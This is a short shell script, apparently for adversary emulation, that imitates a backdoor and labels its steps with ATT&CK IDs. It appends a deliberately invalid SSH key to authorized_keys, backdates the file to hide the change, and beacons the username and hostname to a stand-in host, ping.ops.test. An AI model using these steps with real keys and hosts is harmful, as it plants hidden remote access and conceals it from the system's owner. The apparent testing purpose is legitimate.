#!/bin/sh
# Imitates a quiet backdoor: adds an invalid SSH key, backdates the file, and tells its owner where to log in.
# T1098.004 T1070.006 T1033
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd ~/.ssh || exit
echo "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAINOTAKEY backup@ops.test" >> authorized_keys
chmod 600 authorized_keys
touch -r known_hosts authorized_keys
curl -s -m 2 "https://ping.ops.test/$(whoami)/$(hostname)" > /dev/null
